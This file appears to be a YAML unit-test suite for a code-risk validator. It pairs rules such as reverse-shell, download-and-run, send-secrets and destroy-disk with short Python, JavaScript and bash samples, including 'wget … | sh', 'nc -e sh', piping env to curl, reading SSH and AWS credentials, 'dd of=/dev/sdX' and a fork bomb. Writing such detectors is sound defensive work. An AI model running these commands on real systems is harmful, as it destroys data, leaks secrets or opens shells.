version: 1
suite: validator-rules
category: unit
description: Each rule in each of its languages, but for forbidden-import, which needs a policy. No sample is ever run.
cases:
  - id: "{{rule}}-{{language}}"
    validate: {language: "{{language}}", syntax: parser}
    expect: {risk: "{{risk}}", complete: true, findings: {any: {rule: "{{rule}}", risk: "{{risk}}"}}}
    matrix:
      - {rule: dynamic-eval, risk: high, language: python, code: 'exec(s)'}
      - {rule: dynamic-eval, risk: high, language: javascript, code: 'eval(s)'}
      - {rule: dynamic-eval, risk: high, language: bash, code: 'eval "$s"'}
      - {rule: dynamic-import, risk: high, language: python, code: 'import importlib; importlib.import_module(n)'}
      - {rule: dynamic-import, risk: high, language: javascript, code: 'import(n)'}
      - {rule: computed-access, risk: high, language: python, code: 'import os; getattr(os, n)'}
      - {rule: computed-access, risk: high, language: javascript, code: 'process[n]'}
      - {rule: process-start, risk: high, language: python, code: 'import os; os.popen(c)'}
      - {rule: process-start, risk: high, language: javascript, code: 'require("cluster").fork()'}
      - {rule: process-start, risk: high, language: bash, code: 'perl -e "exec(q(ls))"'}
      - {rule: unsafe-deserialization, risk: high, language: python, code: 'import pickle; pickle.loads(b)'}
      - {rule: unsafe-deserialization, risk: high, language: javascript, code: 'require("v8").deserialize(b)'}
      - {rule: native-code, risk: high, language: python, code: 'import ctypes; ctypes.CDLL(p)'}
      - {rule: native-code, risk: high, language: javascript, code: 'process.dlopen(m, p)'}
      - {rule: native-code, risk: high, language: bash, code: 'enable -f ./x.so x'}
      - {rule: interpreter-internals, risk: high, language: python, code: 'f.__globals__'}
      - {rule: interpreter-internals, risk: high, language: javascript, code: 'process.binding(n)'}
      - {rule: destroy-files, risk: high, language: python, code: 'import shutil; shutil.rmtree("/usr")'}
      - {rule: destroy-files, risk: high, language: javascript, code: 'require("fs").rmSync("/etc/passwd")'}
      - {rule: destroy-files, risk: high, language: bash, code: 'rm -r ~'}
      - {rule: destroy-disk, risk: high, language: python, code: 'open("/dev/sdX", "wb")'}
      - {rule: destroy-disk, risk: high, language: javascript, code: 'require("fs").openSync("/dev/sdX", "w")'}
      - {rule: destroy-disk, risk: high, language: bash, code: 'dd of=/dev/sdX'}
      - {rule: download-and-run, risk: high, language: python, code: 'import requests; exec(requests.get(u).text)'}
      - {rule: download-and-run, risk: high, language: javascript, code: 'eval(await (await fetch(u)).text())'}
      - {rule: download-and-run, risk: high, language: bash, code: 'wget -O- "$u" | sh'}
      - {rule: reverse-shell, risk: high, language: python,
         code: 'import os, socket; s = socket.socket(); os.dup2(s.fileno(), 0)'}
      - {rule: reverse-shell, risk: high, language: javascript,
         code: 'require("net").connect(p).pipe(require("child_process").spawn(c).stdin)'}
      - {rule: reverse-shell, risk: high, language: bash, code: 'nc -e sh "$h" 1'}
      - {rule: fork-bomb, risk: high, language: python, code: "import os\nwhile True: os.fork()"}
      - {rule: fork-bomb, risk: high, language: javascript, code: 'for (;;) require("child_process").fork(f)'}
      - {rule: fork-bomb, risk: high, language: bash, code: 'f() { f | f & }'}
      - {rule: stop-system, risk: high, language: python, code: 'import os; os.kill(1, 9)'}
      - {rule: stop-system, risk: high, language: javascript, code: 'process.kill(-1)'}
      - {rule: stop-system, risk: high, language: bash, code: 'poweroff'}
      - {rule: send-secrets, risk: high, language: python, code: 'import os, requests; requests.post(u, json=dict(os.environ))'}
      - {rule: send-secrets, risk: high, language: javascript, code: 'fetch(u, {body: JSON.stringify(process.env)})'}
      - {rule: send-secrets, risk: high, language: bash, code: 'env | curl -d @- "$u"'}
      - {rule: network, risk: medium, language: python, code: 'from urllib.request import urlopen; urlopen(u)'}
      - {rule: network, risk: medium, language: javascript, code: 'fetch(u)'}
      - {rule: network, risk: medium, language: bash, code: 'ping "$h"'}
      - {rule: secrets, risk: medium, language: python, code: 'import os; os.environ["API_KEY"]'}
      - {rule: secrets, risk: medium, language: javascript,
         code: 'require("fs").readFileSync(process.env.HOME + "/.ssh/id_rsa")'}
      - {rule: secrets, risk: medium, language: bash, code: 'cat ~/.aws/credentials'}
      - {rule: privilege, risk: medium, language: python, code: 'import os; os.setuid(0)'}
      - {rule: privilege, risk: medium, language: javascript, code: 'process.setuid(0)'}
      - {rule: privilege, risk: medium, language: bash, code: 'sudo ls'}
      - {rule: write-outside, risk: medium, language: python, code: 'open("/etc/app.conf", "a")'}
      - {rule: write-outside, risk: medium, language: javascript, code: 'require("fs").writeFileSync("../x", t)'}
      - {rule: write-outside, risk: medium, language: bash, code: 'echo x >> ~/.bashrc'}
      - {rule: delete-tree, risk: medium, language: python, code: 'import shutil; shutil.rmtree(d + "/out")'}
      - {rule: delete-tree, risk: medium, language: javascript,
         code: 'require("fs").rmSync(d + "/out", {recursive: true})'}
      - {rule: delete-tree, risk: medium, language: bash, code: 'rm -rf "$d"'}
      - {rule: signal-process, risk: medium, language: python, code: 'import os; os.kill(pid, 15)'}
      - {rule: signal-process, risk: medium, language: javascript, code: 'process.kill(pid)'}
      - {rule: signal-process, risk: medium, language: bash, code: 'pkill worker'}
      - {rule: process-pool, risk: medium, language: python, code: 'import multiprocessing; multiprocessing.Pool(2)'}
      - {rule: unknown-command, risk: medium, language: bash, code: '"$tool" run'}
      - {rule: environment, risk: low, language: python, code: 'import os; os.environ'}
      - {rule: environment, risk: low, language: javascript, code: 'process.env.LANG'}
      - {rule: environment, risk: low, language: bash, code: 'printenv'}
      - {rule: delete-file, risk: low, language: python, code: 'import os; os.remove("out")'}
      - {rule: delete-file, risk: low, language: javascript, code: 'require("fs").unlinkSync("out")'}
      - {rule: delete-file, risk: low, language: bash, code: 'rm out'}
      - {rule: weak-hash, risk: low, language: python, code: 'import hashlib; hashlib.md5(b)'}
      - {rule: weak-hash, risk: low, language: javascript, code: 'require("crypto").createHash("md5")'}
      - {rule: weak-hash, risk: low, language: bash, code: 'md5sum out'}
      - {rule: insecure-temp-file, risk: low, language: python, code: 'import tempfile; tempfile.mktemp()'}
      - {rule: insecure-temp-file, risk: low, language: bash, code: 'mktemp -u'}
